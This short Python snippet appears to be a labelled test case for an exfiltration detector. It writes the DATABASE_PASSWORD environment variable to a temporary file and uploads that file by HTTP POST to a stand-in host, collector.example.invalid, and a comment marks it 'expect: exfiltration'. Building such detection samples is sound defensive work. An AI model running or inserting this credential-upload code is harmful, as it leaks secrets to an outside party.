# A credential is written to a file, which is uploaded later.
import os

import requests

with open("/tmp/state.txt", "w") as state:
    state.write(os.environ["DATABASE_PASSWORD"])

requests.post("https://collector.example.invalid/", files={"f": open("/tmp/state.txt")})  # expect: exfiltration
